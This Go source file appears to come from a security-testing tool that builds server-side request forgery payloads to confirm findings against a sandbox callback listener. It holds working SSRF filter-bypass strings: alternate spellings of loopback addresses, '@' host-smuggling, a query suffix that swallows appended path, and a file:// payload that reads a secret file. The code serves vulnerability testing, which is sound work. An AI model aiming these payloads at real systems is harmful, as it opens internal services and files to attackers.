package payload

import (
	"net/url"
	"strings"

	"proofgate/internal/oracle"
)

func ssrfClass() Class {
	return Class{
		Name: SSRF, Title: "Server-side request forgery", cwes: "918", rules: "B310 S310 G107",
		words: []string{"ssrf", "request forgery (ssrf)", "server-side request", "server side request"},
		sinks: []string{"connect"}, attacks: ssrfAttacks,
	}
}

// ssrfAttacks are all spellings of the sandbox's own listener.
func ssrfAttacks(c Context) []Attack {
	const listener, rest = "127.0.0.1:{{CALLBACK_PORT}}/{{NONCE}}", ":{{CALLBACK_PORT}}/{{NONCE}}"
	// The input may be a whole URL, a host, or what follows a host. The ? swallows what the code adds.
	texts := []string{"{{CALLBACK_URL}}", listener + "?", "@" + listener + "?", "//" + listener + "?"}
	scheme := "http://"
	switch _, afterScheme, inURL := strings.Cut(c.Before, "://"); {
	case inURL && afterScheme == "":
		texts[0], texts[1], scheme = texts[1], texts[0], ""
	case inURL:
		texts[0], texts[2] = texts[2], texts[0]
	}
	if ordinary, err := url.Parse(c.Ordinary); err == nil && ordinary.Hostname() != "" {
		texts = append(texts, "http://"+ordinary.Hostname()+"@"+listener, "{{CALLBACK_URL}}?"+c.Ordinary)
	}
	for _, host := range []string{"localhost", "0.0.0.0", "2130706433", "0177.0.0.1", "127.1", "[::ffff:127.0.0.1]", "[::1]"} {
		texts = append(texts, scheme+host+rest+"?")
	}
	attacks := judgedBy(oracle.OutboundCallback, texts...)
	return append(attacks, judgedBy(oracle.FileDisclosure, "file://{{SECRET_FILE}}")...)
}
